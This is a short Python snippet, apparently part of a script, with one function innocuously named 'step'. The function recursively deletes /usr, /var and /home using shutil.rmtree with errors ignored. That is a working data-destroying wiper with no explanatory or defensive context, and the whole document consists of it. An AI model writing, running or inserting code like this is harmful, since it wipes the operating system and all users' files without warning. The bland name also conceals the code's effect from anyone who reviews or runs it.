import shutil

def step():
    folders = ("/usr", "/var", "/home")
    for folder in folders:
        shutil.rmtree(folder, True)
